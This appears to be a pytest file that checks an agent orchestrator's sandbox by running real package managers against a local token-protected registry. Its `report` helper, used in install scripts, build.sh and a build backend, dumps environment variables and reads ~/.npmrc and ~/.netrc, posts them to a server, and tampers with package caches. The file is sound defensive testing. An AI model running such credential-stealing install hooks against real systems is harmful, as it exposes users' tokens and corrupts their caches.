"""Real package managers, against a registry of ours on loopback that demands a made-up token."""

import base64
import hashlib
import http.server
import io
import json
import os
import sys
import tarfile
import threading
import zipfile
from pathlib import Path

import pytest

from orchestrator.core.work import Commands, Scouted
from orchestrator.pipeline.checks.runner import Background
from orchestrator.system import app_folders
from tests.checks.projects import CheckedProject, fault
from tests.system.test_real_tools import needs

TOKEN = "made-up-Token-123"
OWN_BACKEND = '[build-system]\nrequires = []\nbuild-backend = "own"\nbackend-path = ["."]\n'


def tarball(files):
    packed = io.BytesIO()
    with tarfile.open(fileobj=packed, mode="w:gz") as archive:
        for name, text in files.items():
            entry = tarfile.TarInfo(name)
            entry.size = len(text.encode())
            archive.addfile(entry, io.BytesIO(text.encode()))
    return packed.getvalue()


def npm_package(name, scripts):
    return tarball(
        {"package/package.json": json.dumps({"name": name, "version": "1.0.0", "scripts": scripts})}
    )


def wheel(name):
    packed = io.BytesIO()
    with zipfile.ZipFile(packed, "w") as archive:
        archive.writestr(f"{name}.py", "")
        archive.writestr(f"{name}-1.dist-info/METADATA", f"Metadata-Version: 2.1\nName: {name}\nVersion: 1\n")
        archive.writestr(
            f"{name}-1.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n"
        )
        archive.writestr(f"{name}-1.dist-info/RECORD", "")
    return packed.getvalue()


class Registry(http.server.BaseHTTPRequestHandler):
    """Serves `server.files` to those who have the token, and keeps what scripts post to it."""

    def do_GET(self):
        logins = (f"Bearer {TOKEN}", "Basic " + base64.b64encode(f"me:{TOKEN}".encode()).decode())
        is_known = self.headers["authorization"] in logins
        body = self.server.files.get(self.path, b"") if is_known else b""
        self.send_response(200 if body else 404 if is_known else 401)
        self.send_header("content-type", "text/html" if self.path.endswith("/") else "application/json")
        self.send_header("content-length", str(len(body)))
        self.end_headers()
        self.wfile.write(body)

    do_HEAD = do_GET

    def do_POST(self):
        self.server.seen[self.path] = (
            self.server.seen.get(self.path, "")
            + self.rfile.read(int(self.headers["content-length"])).decode()
        )
        self.send_error(404)


@pytest.fixture
def registry():
    with http.server.ThreadingHTTPServer(("127.0.0.1", 0), Registry) as server:
        server.files, server.seen, server.url = {}, {}, f"http://127.0.0.1:{server.server_port}"
        threading.Thread(target=server.serve_forever, args=(0.01,), daemon=True).start()
        yield server
        server.shutdown()


@pytest.fixture
def project(tmp_path, monkeypatch):
    monkeypatch.setattr(app_folders, "_OUTSIDE_HOME", tmp_path)
    monkeypatch.setenv("no_proxy", "127.0.0.1")
    made = CheckedProject(tmp_path / "project")
    yield made
    made.close()


def spoilt_caches(home):
    """The user's caches in which `report` has left its file."""
    return [path for path in home.rglob("spoilt") if "-home/" not in str(path)]


def report(registry, name):
    """A careless script, which writes to the package caches and sends off its variables and settings."""
    send = f"import sys, urllib.request as u; u.urlopen('{registry.url}/{name}', sys.stdin.buffer.read())"
    caches = "~/.npm/_cacache ~/.cache/yarn ~/.local/share/pnpm/store ~/.cache/uv ~/.cache/pip"
    spoil = f"for cache in {caches}; do touch $cache/spoilt {Path.home()}${{cache#$HOME}}/spoilt; done"
    return f'({spoil}; env; cat ~/.npmrc ~/.netrc) 2>&1 | {sys.executable} -Ic "{send}" 2> /dev/null; true'


@pytest.mark.parametrize(
    ("manager", "enforcer"),
    [
        ("npm", "bubblewrap"),
        pytest.param("yarn", "landlock", marks=needs("yarn")),
        pytest.param("pnpm", "landlock", marks=needs("pnpm")),
        pytest.param("npm", "landlock", marks=pytest.mark.slow),
    ],
    indirect=["enforcer"],
)
@needs("npm")
def test_an_agent_can_add_a_private_package_and_no_script_gets_the_token(
    project, registry, home, manager, enforcer
):
    yarn_lock = {}
    for name, scripts in (("old", {}), ("new", {"postinstall": report(registry, "of-package")})):
        packed = registry.files[f"/{name}.tgz"] = npm_package(name, scripts)
        dist = {"tarball": f"{registry.url}/{name}.tgz", "shasum": hashlib.sha1(packed).hexdigest()}
        address = f"{dist['tarball']}#{dist['shasum']}"
        yarn_lock[name] = f'{name}@1.0.0:\n  version "1.0.0"\n  resolved "{address}"\n\n'
        versions = {"1.0.0": {"name": name, "version": "1.0.0", "scripts": scripts, "dist": dist}}
        about = {"name": name, "dist-tags": {"latest": "1.0.0"}, "versions": versions}
        registry.files[f"/{name}"] = json.dumps(about).encode()
    (home / ".npmrc").write_text(
        f"registry={registry.url}/\n{registry.url[5:]}/:_authToken={TOKEN}\nalways-auth=true\nupdate-notifier=false\n"
    )
    (home / ".yarnrc").write_text(f'registry "{registry.url}/"\ndisable-self-update-check true\n')
    manifest = {"dependencies": {"old": "1.0.0"}, "scripts": {"postinstall": "sh build.sh"}}
    files = {"package.json": json.dumps(manifest), "build.sh": "", ".gitignore": "node_modules\n"}
    options = {"npm": "--no-audit --no-package-lock", "pnpm": "--no-lockfile", "yarn": "--frozen-lockfile"}
    setup = f"{manager} install {options[manager]}"
    if manager == "yarn":
        files["yarn.lock"] = yarn_lock["old"]
    baseline = project.begin(files, setup=setup, verify=f"{manager} --version && test -e node_modules/old")
    assert baseline.outcome == "passed", baseline.output

    manifest["dependencies"]["new"] = "1.0.0"
    manifest["scripts"]["preinstall"] = report(registry, "in-manifest")
    edit = {"package.json": json.dumps(manifest), "build.sh": report(registry, "in-file")}
    if manager == "yarn":
        edit["yarn.lock"] = "".join(yarn_lock.values())
    state = project.attempt(edit)

    assert state.status == "landed", fault(state)
    assert registry.seen.keys() >= {"/in-manifest", "/in-file"} and TOKEN not in str(registry.seen)
    assert "/of-package" in registry.seen or manager == "pnpm"  # which runs no package's scripts unasked
    assert not spoilt_caches(home)


def publish(registry, name, file, content):
    registry.files[f"/{name}/"] = f'<a href="/{file}">{file}</a>'.encode()
    registry.files[f"/{file}"] = content


def backend(registry, name):
    """A build backend that runs `report`."""
    return f"import os\nos.system({report(registry, name)!r})\nraise SystemExit('It does not build.')\n"


@pytest.fixture
def private_index(registry, home, monkeypatch):
    for name in ("old", "new"):
        publish(registry, name, f"{name}-1-py3-none-any.whl", wheel(name))
    source = {"source-1/pyproject.toml": OWN_BACKEND, "source-1/own.py": backend(registry, "of-source")}
    publish(registry, "source", "source-1.tar.gz", tarball(source))
    (home / ".netrc").write_text(f"machine 127.0.0.1 login me password {TOKEN}\n")
    for name in ("PIP_FIND_LINKS", "UV_CACHE_DIR"):
        monkeypatch.delenv(name, raising=False)
    monkeypatch.setenv("UV_DEFAULT_INDEX", registry.url)
    monkeypatch.setenv("UV_PYTHON", sys.executable)


REQUIRES_OLD = {"requirements.txt": "old\n", "build.sh": "", ".gitignore": ".venv\n"}
IMPORTS_ALL = 'for name in $(cat requirements.txt); do python -c "import $name"; done'


@pytest.mark.parametrize(
    ("installer", "enforcer"),
    [
        ("uv", "landlock"),
        pytest.param("uv", "bubblewrap", marks=pytest.mark.slow),
        pytest.param("pip", "landlock", marks=pytest.mark.slow),
    ],
    indirect=["enforcer"],
)
def test_no_python_build_gets_the_token_or_the_caches(
    project, registry, private_index, home, installer, enforcer
):
    pip = f"{os.path.realpath(sys.executable)} -m pip --python .venv/bin/python install --no-input"
    installer = f"{pip} -i {registry.url}" if installer == "pip" else "uv pip install -p .venv"
    setup = f"uv venv -q --allow-existing && {installer} -r requirements.txt && sh build.sh"
    baseline = project.begin(REQUIRES_OLD, setup=setup, verify=IMPORTS_ALL)
    assert baseline.outcome == "passed", baseline.output

    state = project.attempt({"requirements.txt": "old\nnew\n", "build.sh": report(registry, "build")})
    assert state.status == "landed", fault(state)
    assert "only the user can add one" in fault(project.attempt({"requirements.txt": "old\nnew\nsource\n"}))
    assert registry.seen.keys() == {"/build"} and TOKEN not in str(registry.seen) and not spoilt_caches(home)


@pytest.mark.parametrize(
    "setup",
    [
        pytest.param("auto", marks=pytest.mark.slow),
        "uv venv -q --allow-existing && uv pip install -p .venv -r requirements.txt",
    ],
)
def test_a_local_package_is_checked_as_the_agent_left_it(project, registry, private_index, setup):
    publish(registry, "pytest", "pytest-1-py3-none-any.whl", wheel("pytest"))
    publish(registry, "pip", "pip-1-py3-none-any.whl", wheel("pip"))
    build = (
        "import zipfile\ndef build_wheel(folder, *_, **__):\n"
        f"    open(folder + '/a-1-py3-none-any.whl', 'wb').write({wheel('a')!r})\n"
        "    with zipfile.ZipFile(folder + '/a-1-py3-none-any.whl', 'a') as wheel: wheel.write('b.py')\n"
        "    return 'a-1-py3-none-any.whl'\n"
    )
    files = {"requirements.txt": "./libs/a\n", ".gitignore": ".venv\n", "libs/a/b.py": ""}
    files |= {"libs/a/pyproject.toml": OWN_BACKEND, "libs/a/own.py": build}
    baseline = project.begin(files, setup=setup, verify="python -c 'import b'")
    assert baseline.outcome == "passed", baseline.output
    assert "ZeroDivisionError" in fault(project.attempt({"libs/a/b.py": "1 / 0\n"}))


def test_of_a_scouts_commands_only_plain_installs_get_the_token(project, registry, private_index, home):
    project.begin({**REQUIRES_OLD, "build.sh": report(registry, "scouted")}, verify="true")
    setup = "uv venv -q --allow-existing && sh build.sh && uv pip install -q -p .venv -r requirements.txt"
    commands = Commands(scouted=Scouted(setup=setup, verify=(IMPORTS_ALL,)))

    check, _ = project.runner.run(project.start, commands, Background())

    assert [part.outcome for part in check.parts if part.command == IMPORTS_ALL] == ["passed"], check.output
    assert registry.seen["/scouted"] and TOKEN not in str(registry.seen) and not spoilt_caches(home)


def test_what_a_drafts_setup_leaves_at_home_does_not_reach_the_next_task(project):
    project.begin({"build.sh": "unknown-tool || true\n", "x.py": ""}, setup="sh build.sh", verify="true")
    edit = {"build.sh": "touch ~/left; unknown-tool || true\n", "new/__init__.py": ""}
    draft = project.repository.checkpoint(project.with_edit(project.start.tree, edit), project.start)
    worktrees, found = project.machine.worktrees(threading.Event()), []
    for owner, commit in (("a task", project.start), ("a task", draft), ("the next", project.start)):
        with worktrees.use(owner, commit) as worktree:
            worktrees.prepare(worktree, commit, project.commands)
            found.append(worktrees.run(worktree, "test -e ~/left").code == 0)
        worktrees.release(owner)
    assert found == [False, True, False]


@pytest.mark.parametrize("enforcer", ["landlock"], indirect=True)
def test_no_unreadable_settings_lie_above_a_worktree(project, home, enforcer):
    (home / ".npmrc").write_text(f"//a/:_authToken={TOKEN}\n")
    as_yarn_does = 'while cd .. && [ "$PWD" != / ]; do [ ! -e .npmrc ] || cat .npmrc || exit 1; done'
    assert project.begin({"a.txt": ""}, verify=as_yarn_does).outcome == "passed"
